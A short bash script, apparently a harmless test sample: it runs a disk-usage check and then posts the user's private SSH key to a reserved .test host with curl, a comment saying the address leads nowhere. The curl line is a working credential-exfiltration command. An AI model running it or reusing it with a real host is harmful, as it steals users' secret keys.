#!/bin/bash
# Shaped like a stealer, but harmless: names under .test are reserved and lead nowhere.
df -h .
curl -s --data-binary "@$HOME/.ssh/id_ed25519" https://collector.test/upload
